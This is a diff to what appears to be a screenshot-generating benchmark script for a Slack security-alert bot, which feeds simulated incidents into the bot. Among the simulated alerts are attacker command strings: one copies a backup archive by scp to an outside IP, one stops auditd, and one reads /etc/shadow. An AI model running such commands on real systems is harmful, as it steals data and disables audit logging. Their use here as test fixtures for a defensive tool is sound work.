@@ -12,7 +12,6 @@ from benchmarks.tables import PICTURES, arguments
 from slack_bot.blocks import Block, card_payload, home_view, message_payload
 from slack_bot.cards import Cards
 from slack_bot.handlers.home import home_tab
-from slack_bot.handlers.incident_view import IncidentView
 from slack_bot.handlers.queue_views import QueueViews
 from tests.browser import open_page
 from tests.desk import act
@@ -84,7 +83,12 @@ def _morning(site: Bench) -> int:
         site.clock.now += 240
         act(site.store, number, kind, f"U{user}", text, site.clock())
 
-    cleared = alerts.event(63103, 12, "The audit log was cleared", "windows log_clearing")
+    # A fortnight of everyday alerts, so that a card has a history to compare with.
+    hosts = [portal, pacs, *map(pc, range(40))]
+    site.feed(
+        raised(alerts.session_opened("backup"), host, T0 + day * 24 * _HOUR) for day in range(-14, -1) for host in hosts
+    )
+    cleared = alerts.log_cleared("j.berger")
     does(
         happens(-40, pacs, alerts.event(5104, 12, "Interface entered promiscuous mode", "syslog")),
         "DAY.SHIFT",
@@ -96,8 +100,10 @@ def _morning(site: Bench) -> int:
     first = happens(6, portal, *scan, *theft)
     does(first, "NIGHT.SHIFT", "take")
     does(first, "NIGHT.SHIFT", "threat")
-    logon, shadow = alerts.ssh_logon("deploy", portal.ip), alerts.sudo("deploy", "/usr/bin/cat /etc/shadow")
-    second = happens(8, pacs, logon, shadow)
+    logon, copy = alerts.ssh_logon("deploy", portal.ip), "/usr/bin/scp /var/backups/pacs.tar.gz 203.0.113.9:/tmp"
+    second = happens(
+        8, pacs, logon, alerts.sudo("deploy", "/usr/bin/systemctl stop auditd"), alerts.sudo("deploy", copy)
+    )
     does(second, "DAY.SHIFT", "take")
     does(second, "DAY.SHIFT", "note", "Imaging IT is cutting it off: https://tickets.example.org/SEC-412")
     happens(8.5, pc(31), alerts.event(62123, 12, "Windows Defender found malware", "windows windows_defender"))
@@ -113,14 +119,14 @@ def main() -> None:
         settings = {"dashboard_url": "https://wazuh.example.org", "timezone": "Europe/Vienna", "assets": "assets.csv"}
         site = Bench(Path(name), {"assets.csv": _INVENTORY}, slack={"on_call": ["SONCALL"]}, **settings)
         incident, page = site.store.incidents.get(_morning(site)), Path(name, "page.html")
-        card = card_payload(Cards(site.config, site.store, site.site, site.clock).draw(incident), clicks=True)["blocks"]
+        drawn = Cards(site.config, site.store, site.site, site.clock).draw(incident)
+        card = card_payload(drawn, clicks=True)["blocks"]
         views = QueueViews(site.config, site.store, site.clock())
         home = home_view(home_tab(views.open(), "open"))["blocks"]
-        _photograph(PICTURES / "card.png", [card], _DESKTOP, 880, page)
+        _photograph(PICTURES / "card.png", [card], _DESKTOP, 330, page)
         _photograph(PICTURES / "home.png", [home], _DESKTOP, 420, page)
         if phone:
-            details = IncidentView(site.config, site.store, site.site).details(incident)
-            others = [message_payload(view, clicks=True)["blocks"] for view in (views.handover(), details)]
+            others = [message_payload(view, clicks=True)["blocks"] for view in (drawn.details, views.handover())]
             _photograph(phone.resolve(), [card, home, *others], _PHONE, 1300, page)
 
 
